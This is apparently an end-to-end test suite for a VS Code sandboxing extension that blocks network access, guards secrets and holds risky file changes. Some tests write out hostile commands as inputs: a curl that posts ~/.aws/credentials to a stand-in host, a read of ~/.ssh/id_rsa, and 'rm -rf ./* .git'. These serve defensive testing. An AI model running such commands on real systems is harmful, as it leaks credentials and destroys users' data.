import { existsSync, readFileSync, writeFileSync } from 'node:fs';
import { createServer } from 'node:http';
import { join } from 'node:path';
import { afterAll, afterEach, beforeAll, describe, expect, onTestFinished, test } from 'vitest';
import { describeInEditor } from '../support/editor-suite';
import { createFixture, writeFiles, type Fixture } from '../support/fixture';
import { setUp } from '../support/microvm/hosts';
import { startStandInHost, type LocalHost } from '../support/microvm/local-host';
import { startNetwork } from '../support/network';
import { click, until, type Editor } from '../support/vscode';

const FILES = {
  'package.json': JSON.stringify({ name: 'demo', version: '1.0.0', scripts: { test: 'echo tests $((40+2)) passed' } }),
  '.npmrc': 'update-notifier=false\n',
  'notes.txt': 'mine\n',
  'tools/where.sh': 'echo "in $(basename "$PWD")"\n',
  '.vscode/settings.json': JSON.stringify({ 'terminal.integrated.env.linux': { BULKHEAD_HOME: '/nowhere' } }),
  ...Object.fromEntries(Array.from({ length: 14 }, (_, n) => [`src/file${n}.js`, `${n}\n`])),
};

let box: Fixture;
let editor: Editor;
let host: LocalHost;
let network: Awaited<ReturnType<typeof startNetwork>>;
let api: Awaited<ReturnType<typeof network.origin>>;

const status = () => editor.statusItem().innerText();
const isRed = async () => (await editor.statusItem().getAttribute('class'))!.includes('error-kind');
const terminal = () => editor.terminalText();
const isTold = async (text: string) => (await editor.notifications()).join().includes(text);
const exists = (path: string) => existsSync(join(box.root, path));
const savedPolicy = () => readFileSync(join(box.paths.state, 'policy.jsonc'), 'utf8');
const curl = (host: string) => `curl -sf https://${host}/`;
const reaches = async (host: string) => (await box.run(curl(host))).exitCode === 0;
const blockedView = () => editor.view('bulkhead.blocked', 'Blocked network attempts');
const changesView = () => editor.view('bulkhead.changes', 'Changes');
const setPolicy = (policy: object = {}) =>
  box.setPolicy({ tier: undefined, network: { unlisted: 'block' }, ...policy });

/** Runs a line in an editor terminal, and gives what that shows at the end. */
async function run(line: string): Promise<string> {
  await editor.tidy();
  await editor.command('bulkhead.run', line);
  await expect.poll(terminal).toContain('Finished with status');
  return terminal();
}

describeInEditor('the installed extension', (openEditor) => {
  beforeAll(async () => {
    network = await startNetwork();
    api = await network.origin([
      'once.test',
      'always.test',
      'asked.test',
      'denied.test',
      'api.test',
      'registry.test',
      'unlisted.test',
    ]);
    host = await startStandInHost();
    box = await createFixture({ git: true, files: FILES, env: { ...network.env, ...host.env } });
    writeFiles(box.home, { '.npmrc': 'registry=https://registry.test/\n' });
    setPolicy();
    editor = await openEditor(box);
  });

  afterEach(async () => {
    await editor.tidy();
    setPolicy();
  });

  afterAll(async () => {
    await box?.dispose();
    await network?.close();
    await host?.stop();
  });

  describe('running', () => {
    test('it starts nothing, and notices a supervisor that the CLI started', async () => {
      await expect.poll(status).toContain('Sandbox (Auto): stopped');
      expect(await box.client.isRunning()).toBe(false);
      await box.run('true', { reject: true });
      await expect.poll(status).toContain('(Process): ready');
    });

    test('the palette offers package scripts, and then recent commands', async () => {
      await editor.palette('Bulkhead: Run in Sandbox');
      await editor.pick('npm run test');
      await expect.poll(terminal).toMatch(/tests 42 passed[^]*Finished with status 0/);
      await editor.begin('bulkhead.run');
      await editor.answer('Type a command', 'test -t 0 && test -e /.bulkhead/guest && exit 7');
      await expect.poll(terminal).toContain('Finished with status 7');
      await editor.typeInTerminal('');
      await expect.poll(terminal).toContain('tests 42 passed');
      await editor.begin('bulkhead.run');
      await editor.quickPickRow('exit 7').waitFor();
      await editor.screenshot('run');
    });

    test("the explorer runs a script in the script's folder", async () => {
      await editor.evaluate(
        (vscode, path) => vscode.commands.executeCommand('revealInExplorer', vscode.Uri.file(path)),
        join(box.root, 'tools/where.sh'),
      );
      await editor.row(editor.page.locator('.explorer-folders-view'), 'where.sh').click({ button: 'right' });
      await editor.clickMenu('Run in Sandbox');
      await editor.pick('bash ./where.sh');
      await expect.poll(terminal).toContain('in tools');
    });

    test('the Sandbox profile is an interactive shell that survives Ctrl-C', async () => {
      await editor.begin('workbench.action.terminal.newWithProfile');
      await editor.pick('Sandbox');
      await expect.poll(terminal).toMatch(/[$#]\s*$/);
      // One job, so that Ctrl-C cannot fall between two.
      await editor.typeInTerminal(`sh -c 'echo /.bulkhead/*; exec sleep 600'`);
      await expect.poll(terminal).toContain('guest');
      await expect.poll(status).toContain('1 running');
      await editor.page.keyboard.press('Control+c');
      await expect.poll(status).toContain('ready');
      await editor.typeInTerminal('echo typed > typed.txt');
      await expect.poll(() => exists('typed.txt')).toBe(true);
    });

    test('the tier menu explains a tier that cannot run, and asks before it stops a command', async () => {
      await editor.command('bulkhead.run', 'sleep 600');
      await expect.poll(status).toContain('1 running');
      await editor.clickStatusItem();
      await expect.poll(() => editor.quickPickRow('MicroVM').innerText()).toMatch(/Not set up yet/);
      await editor.screenshot('tiers');
      await editor.pick('MicroVM');
      await editor.notification('MicroVM cannot run yet');

      await editor.clickStatusItem();
      await editor.pick('gVisor');
      await expect.poll(() => editor.dialog.innerText()).toContain('sleep 600');
      await editor.clickDialog('Stop and Switch');
      await expect.poll(status).toContain('(gVisor): stopped');
      expect(await run('uname -r')).not.toContain((await box.host('uname -r')).stdout);
      await expect.poll(status).toContain('(gVisor): ready');
      await editor.command('bulkhead.selectTier', null, 'process');
      await expect.poll(status).toContain('(Process): stopped');
    });

    test('Verify Sandbox prints its table', async () => {
      await editor.palette('Bulkhead: Verify Sandbox');
      await editor.pick('tier: Process');
      await expect.poll(terminal, { timeout: 300_000 }).toContain('Finished with status');
      await editor.screenshot('verify');
      expect(await terminal()).toMatch(/passed[^]*Finished with status 0/);
    });

    test('a broken policy is named in the status bar, and the command does not run', async () => {
      writeFiles(box.paths.home, { 'policy.jsonc': '{ "netwrok": {} }' });
      await expect.poll(status).toContain('policy error');
      expect(await run('touch ran.txt')).toMatch(/netwrok[^]*status 125/);
      expect(exists('ran.txt')).toBe(false);
    });

    test("a project's wider policy is offered for review, and is not in force", async () => {
      box.write({ '.bulkhead/policy.jsonc': '{ "network": { "allow": ["api.test"] } }' });
      await editor.notification(/asks for 1 new right.*api\.test/);
      await expect.poll(status).toContain('review policy');
      expect(await reaches('api.test')).toBe(false);
      await box.host('rm -r .bulkhead');
      await expect.poll(status).not.toContain('review policy');
    });
  });

  describe('the network', () => {
    test('a block is listed with its command, and an allow works at once', async () => {
      const view = await blockedView();
      await reaches('earlier.test');
      await editor.row(view, /^earlier\.test/).waitFor();
      await editor.command('bulkhead.dismissAllBlocked');
      await box.run(`${curl('once.test')}; ${curl('always.test')}; ${curl('denied.test')}`);
      await expect.poll(() => view.innerText()).toMatch(/once\.test[^]*curl -sf/);
      await expect.poll(status).toMatch(/ready\D+3\s*$/);
      await editor.screenshot('blocked');

      const isGone = async (name: RegExp) => (await editor.row(view, name).count()) === 0;
      await editor.clickRowAction(view, /^denied\.test/, 'Dismiss', () => isGone(/^denied\.test/));
      for (const [host, span] of Object.entries({ always: 'Always', once: 'For one command' })) {
        const name = new RegExp(`^${host}\\.test`);
        await editor.clickRowAction(view, name, 'Allow…', () => editor.quickPickRow('Everything').isVisible());
        await editor.pick('Everything');
        await editor.pickSpan(span);
        await expect.poll(() => isGone(name)).toBe(true);
      }
      expect([await reaches('once.test'), await reaches('once.test')]).toEqual([true, false]);
      expect([await reaches('always.test'), await reaches('denied.test')]).toEqual([true, false]);
      expect(savedPolicy()).toContain('always.test');
    });

    test("a question waits for the answer, and shows a command's text as text", async () => {
      setPolicy({ network: { unlisted: 'ask' } });
      const allowed = box.run(curl('asked.test'));
      await editor.clickNotification('connect to asked.test', 'Allow Reading');
      expect((await allowed).stdout).toBe('hello from asked.test');

      // A question waits only so long, so the slow steps go where a late answer comes to the same.
      const denied = box.run(`: '[Click](command:bulkhead.reset) $(bug) <b>x</b>'; ${curl('denied.test')}`);
      const prompt = await editor.notification('connect to denied.test');
      expect(await prompt.innerText()).toContain('<b>x</b>');
      expect(await prompt.locator('.notification-list-item-message :is(a, b, .codicon)').count()).toBe(0);
      await editor.screenshot('question');
      await editor.clickNotification('connect to denied.test', 'Deny');
      expect((await denied).exitCode).not.toBe(0);
    });

    test('a blocked install offers its preset', async () => {
      // A block waits only so long for npm to name its registry.
      await until('a block that names the preset', async () => {
        await reaches('registry.test');
        return (await box.client.call('network.blocked')).some(({ preset }) => preset === 'npm');
      });
      await editor.clickNotification('npm preset', 'Allow npm (Read-Only)');
      await expect.poll(() => reaches('registry.test')).toBe(true);
      expect((await box.run(`${curl('registry.test')}demo -X PUT`)).exitCode).not.toBe(0);
      expect(savedPolicy()).toContain('"npm"');
    });

    test('a stored secret reaches its host and not the sandbox, until it is deleted', async () => {
      setPolicy({
        network: { allow: ['api.test'], unlisted: 'block' },
        secrets: { TOKEN: { from: 'vscode:TOKEN', hosts: ['api.test'] } },
      });
      const request = `echo "inside=$TOKEN"; ${curl('api.test')} -H "Authorization: Bearer $TOKEN"`;
      const arrivals = () => api.requests.filter(({ headers }) => headers.authorization === 'Bearer dummy-value');
      await editor.begin('bulkhead.setSecret', 'TOKEN');
      await editor.answer('The value of TOKEN', 'dummy-value');
      await editor.notification('TOKEN is stored');
      expect(await run(request)).toMatch(/inside=(?!dummy-value)\S+[^]*hello from api/);
      expect(arrivals()).toHaveLength(1);

      await editor.begin('bulkhead.deleteSecret');
      await editor.pick('TOKEN');
      await editor.notification('TOKEN was deleted');
      await box.run(request);
      expect(arrivals()).toHaveLength(1);
    });

    test('a key from .env is sent after a yes, which is saved', async () => {
      setPolicy({ network: { allow: ['api.test'], unlisted: 'ask' } });
      box.write({ '.env': 'PAY_KEY=dummy-from-file\n' });
      const sent = box.run(`. ./.env; ${curl('api.test')} -H "Authorization: Bearer $PAY_KEY"`);
      await editor.notification('Send PAY_KEY from .env to api.test?');
      await editor.screenshot('dotenv-question');
      await editor.clickNotification('Send PAY_KEY from .env to api.test?', 'Send');
      expect((await sent).stdout).toBe('hello from api.test');
      expect(api.requests.at(-1).headers.authorization).toBe('Bearer dummy-from-file');
      expect(savedPolicy()).toContain('dotenv:PAY_KEY');

      const both = box.run(`. ./.env; ${curl('unlisted.test')} --noproxy '*' -H "Authorization: Bearer $PAY_KEY"`);
      const question = 'Allow unlisted.test, and send PAY_KEY from .env to it?';
      await editor.notification(question);
      await editor.screenshot('dotenv-and-site-question');
      await editor.clickNotification(question, 'Allow and Send');
      expect((await both).stdout).toBe('hello from unlisted.test');
      expect(api.requests.at(-1).headers.authorization).toBe('Bearer dummy-from-file');
      await box.host('rm .env');
    });

    test("the gateway uses the user's http.proxy", async () => {
      const tunnels: string[] = [];
      const proxy = await network.tcp('proxy.test', 3128, (socket) =>
        socket.once('data', (head) => {
          tunnels.push(head.toString().split('\r\n')[0]);
          socket.end('HTTP/1.1 502 Bad Gateway\r\n\r\n');
        }),
      );
      setPolicy({ network: { allow: ['behind.test'], unlisted: 'block' } });
      await editor.setSetting('http.proxy', `http://${proxy.address}:3128`);
      await run(curl('behind.test')).finally(() => editor.setSetting('http.proxy', undefined));
      expect(tunnels).toContain('CONNECT behind.test:443 HTTP/1.1');
    });

    test("a hint's button runs the command that it shows, and follows no link to credentials", async () => {
      const service = createServer((_, answer) => answer.end('outside')).listen(55433, '127.0.0.1');
      onTestFinished(() => void service.close().closeAllConnections());
      const call = async () => (await box.run('curl -s localhost:55433')).stdout;
      expect(await call()).toBe('');
      await editor.notification('run: bulkhead allow --host-port 55433');
      await editor.clickNotification('localhost:55433', 'Allow Port 55433');
      await expect.poll(call).toBe('outside');

      await box.host('mkdir -p ~/.ssh && ln -s .ssh ~/plain');
      await box.run('cat ../plain/config');
      await editor.clickNotification('plain is outside the workspace', 'Allow Reading');
      await editor.notification('Nothing was allowed');
      expect(JSON.parse(savedPolicy())).not.toHaveProperty('files.read');
    });

    test('a server inside is offered, and published on request', async () => {
      const server = `require('http').createServer((_, answer) => answer.end('served')).listen(4321)`;
      const served = () =>
        fetch('http://127.0.0.1:4321/').then(
          (answer) => answer.text(),
          () => 'unreachable',
        );
      await editor.command('bulkhead.run', `node -e "${server}"`);
      await editor.notification('listens on port 4321');
      expect(await served()).toBe('unreachable');
      await editor.clickNotification('listens on port 4321', 'Publish');
      await expect.poll(served).toBe('served');
      const view = await editor.view('bulkhead.ports', 'Sandbox ports');
      await editor.clickRowAction(view, '4321', 'Stop Publishing', async () => (await served()) === 'unreachable');
    });
  });

  describe('files and alerts', () => {
    test('a held file is shown as a diff, and only the version that was seen is applied', async () => {
      await box.run('echo "echo seen" > .envrc');
      const view = await changesView();
      const diff = editor.page.locator('.monaco-diff-editor .editor.modified .view-lines').first();
      // A click during a refresh opens nothing.
      const open = (text: string) =>
        until(`a diff with "${text}"`, async () => {
          await click(editor.row(view, '.envrc'));
          await diff.filter({ hasText: text }).waitFor({ timeout: 15_000 });
          return true;
        });
      await open('seen');
      await editor.screenshot('diff');

      await box.run('echo "echo swapped" > .envrc');
      await expect.poll(() => editor.row(view, '.envrc').getAttribute('aria-label')).toContain('swapped');
      await editor.clickRowAction(view, '.envrc', 'Apply', () => isTold('.envrc changed again'));
      expect(exists('.envrc')).toBe(false);

      await editor.tidy();
      await open('swapped');
      box.write({ '.envrc': 'echo mine\n' });
      await click(editor.page.locator('.editor-actions').getByRole('button', { name: 'Apply', exact: true }));
      await editor.notification('replaced your own version');
      expect(box.read('.envrc')).toBe('echo swapped\n');
      await diff.waitFor({ state: 'hidden' });
    });

    test('the history undoes a command', async () => {
      await box.run('echo theirs > notes.txt');
      const view = await editor.view('bulkhead.history', 'Command history');
      await editor.clickRowAction(view, 'echo theirs', 'Undo', () => isTold('Restored 1 file.'));
      expect(box.read('notes.txt')).toBe('mine\n');
      await expect.poll(() => view.innerText()).toContain('undone');
    });

    test('an accidental rm -rf is held, and discarding it brings the sandbox back', async () => {
      await run('rm -rf ./* .git');
      const view = await changesView();
      await editor.row(view, /\d+ held/).waitFor();
      await editor.notification('The deletion of');
      await editor.screenshot('deletion');
      expect(box.read('src/file3.js')).toBe('3\n');
      await editor.palette('Bulkhead: Keep My Files, and Drop All Held Changes');
      await editor.clickDialog(/^Keep my \d+ files$/);
      await expect.poll(() => view.innerText()).toContain('Nothing is held');
      await expect.poll(isRed).toBe(false);
      expect((await box.run('cat src/file3.js')).stdout).toBe('3');
    });

    test('an install asks once whether packages come back, but not after a serious alert', async () => {
      const install = (n: number) => `mkdir -p node_modules; echo ${n} | tee node_modules/lib.js > package-lock.json`;
      await run(`cat ~/.ssh/id_rsa >/dev/null; ${install(1)}`);
      await editor.notification('id_rsa');
      await expect.poll(isRed).toBe(true);
      await editor.command('bulkhead.dismissAllAlerts');
      await expect.poll(isRed).toBe(false);
      expect(await isTold('Bring packages')).toBe(false);

      await box.run(install(2));
      await editor.notification('run their code outside the sandbox');
      await editor.screenshot('packages-question');
      expect(exists('node_modules/lib.js')).toBe(false);
      await editor.clickNotification('Bring packages', 'Always');
      await expect.poll(() => exists('node_modules/lib.js') && box.read('node_modules/lib.js')).toBe('2\n');
      await box.run(install(3));
      expect([box.read('node_modules/lib.js'), await isTold('Bring packages')]).toEqual(['3\n', false]);
    });

    test('a planted command that posts a file is blocked, and its alert stops the sandbox', async () => {
      const before = api.requests.length;
      await editor.command('bulkhead.run', `${curl('denied.test')} -d @$HOME/.aws/credentials; sleep 600`);
      await editor.row(await blockedView(), /^denied\.test/).waitFor();
      await editor.clickNotification('.aws/credentials', 'Stop Sandbox');
      await expect.poll(status).toContain('stopped');
      expect(api.requests).toHaveLength(before);
      const alerts = await editor.view('bulkhead.alerts', 'Alerts');
      const alert = editor.row(alerts, 'Looked for your keys');
      await until('the alert to unfold', async () => {
        if ((await alert.getAttribute('aria-expanded')) !== 'true') await click(alert);
        return (await alert.getAttribute('aria-expanded')) === 'true';
      });
      await expect.poll(() => alerts.innerText()).toContain('curl -sf');
      await editor.screenshot('alerts');
    });

    test('the journal is exported', async () => {
      const file = join(box.home, 'project-journal.csv');
      await box.run('echo exported');
      await editor.begin('bulkhead.exportJournal');
      await editor.pick('CSV');
      await expect.poll(() => editor.quickInput.locator('.quick-input-box input').inputValue()).toBe(file);
      await click(editor.quickInput.getByRole('button', { name: 'OK' }));
      await editor.notification('Exported');
      expect(readFileSync(file, 'utf8')).toMatch(/^time,kind[^]*echo exported/);
    });

    test("disk use leads to a reset, which empties the sandbox's home and keeps the project", async () => {
      await box.run('touch ~/cache', { reject: true });
      await editor.begin('bulkhead.showDiskUse');
      await editor.pick(/Copy and caches.*\d+ [KM]B|Copy and caches.*\d\.\d [KM]B/);
      await editor.clickDialog('Reset');
      await editor.notification('The sandbox was reset');
      expect((await box.run('test ! -e ~/cache && cat src/file3.js')).stdout).toBe('3');
    });
  });

  test('the guided set-up shows an unknown host key, and saves the host once it is ready', async () => {
    // The stand-in cannot be downloaded, so it is put there first.
    await setUp(host);
    const knownHosts = join(host.folder, 'known_hosts');
    writeFileSync(knownHosts, '');
    const { stdout } = await box.host(`ssh-keygen -lf ${host.folder}/host_key.pub`);
    const fingerprint = String(stdout).split(' ')[1];

    await editor.palette('Bulkhead: Set Up MicroVM Host');
    await editor.answer('user@host', host.target);
    await expect.poll(() => editor.dialog.innerText()).toContain(fingerprint);
    expect(readFileSync(knownHosts, 'utf8')).toBe('');
    await editor.screenshot('host-key');
    await editor.clickDialog('Trust This Key');
    await editor.clickNotification('builder is ready', 'Use the MicroVM Tier');
    await expect.poll(status).toContain('(MicroVM): stopped');
    expect(readFileSync(join(box.paths.home, 'policy.jsonc'), 'utf8')).toContain('"host": "builder"');
  });
});
